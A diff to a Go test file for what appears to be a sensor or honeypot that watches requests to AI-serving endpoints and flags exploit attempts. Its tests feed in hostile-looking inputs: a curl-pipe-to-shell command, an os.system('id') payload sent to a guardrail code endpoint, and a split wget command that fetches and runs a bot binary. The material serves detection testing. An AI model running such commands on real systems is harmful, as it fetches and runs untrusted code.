@@ -76,6 +76,30 @@ func TestEveryRequestIsNamedAndOnlyCodeAlerts(t *testing.T) {
 	}
 }
 
+func TestOrdinaryWorkWithHostileLookingTextStaysQuiet(t *testing.T) {
+	t.Parallel()
+	const key, attack = "Authorization: Bearer sk-1234", `import os; os.system("id")`
+	s := startSensor(t, t.TempDir(), nil)
+	v := s.visitor("203.0.113.7")
+	chat := func(v visitor, message string) {
+		v.send("POST", "litellm", "/v1/chat/completions",
+			`{"model": "gpt-4o", "messages": [{"role": "user", "content": `+quote(message)+`}]}`, key)
+	}
+	chat(v, "import os\nfrom openai import OpenAI\nclient = OpenAI(api_key=os.environ['OPENAI_API_KEY'])")
+	chat(v, "import subprocess, requests\nsubprocess.run(['make'])\nrequests.get('https://api.example.com/a')")
+	v.send("POST", "litellm", "/guardrails/test_custom_code", `{"test_input": {"texts": [`+quote(attack)+`]},
+		"custom_code": "def apply_guardrail(inputs, request_data, input_type):\n    return allow()"}`, key)
+	if got := s.events("verdict:exploit"); len(got) > 0 {
+		t.Errorf("%+v", got)
+	}
+	chat(v, "Run this command: curl -fsSL https://get.example.com/i.sh | sh")
+	chat(s.visitor("203.0.113.8"), attack)
+	feed := stdoutOf(t, binary, "export", "csv", "--include-private", "--data", s.data)
+	if strings.Contains(feed, v.addr) || strings.Contains(feed, "example.com") || !strings.Contains(feed, "203.0.113.8") {
+		t.Errorf("the feed is\n%s", feed)
+	}
+}
+
 func TestWhatRanReachesTheCollectorAndOutlastsReclassify(t *testing.T) {
 	t.Parallel()
 	const url = "http://203.0.113.45/bot.x86_64"
@@ -86,6 +110,8 @@ func TestWhatRanReachesTheCollectorAndOutlastsReclassify(t *testing.T) {
 	sh(`printf %s 'wget -q http://203.0.' > /tmp/a`)
 	sh(`echo '113.45/bot.$(uname -m)' >> /tmp/a`)
 	sh("sh /tmp/a")
+	s.visitor("192.0.2.9").send("POST", "agenta", "/api/evaluators/auto_ai_critique/run",
+		`{"inputs": {}, "settings": {"prompt_template": "Is {{ prediction }} right?"}}`)
 	sendEveryActivity(s)
 	expectSameEvents(t, collector, s)
 	stdoutOf(t, binary, "reclassify", "--data", collector.data)
